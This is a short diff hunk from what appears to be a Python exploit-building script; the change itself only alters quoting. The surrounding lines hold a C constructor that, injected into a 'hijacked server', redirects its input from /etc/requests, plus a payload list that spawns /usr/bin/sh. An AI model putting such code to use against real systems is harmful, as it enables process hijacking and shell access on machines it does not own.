@@ -27,7 +27,7 @@ STARTER = r"""
       printf("error %d\n", errno);
     }"""
 # The hijacked server's input is a file, as a service has no other.
-FEEDER = '#include <fcntl.h>\n#include <unistd.h>\n__attribute__((constructor)) void feed(void)'
+FEEDER = "#include <fcntl.h>\n#include <unistd.h>\n__attribute__((constructor)) void feed(void)"
 FEEDER += ' { dup2(open("/etc/requests", O_RDONLY), 0); }'
 SHELL = [
     *("x", "t /usr/bin/sh", "= {arena} {zero} {text}"),
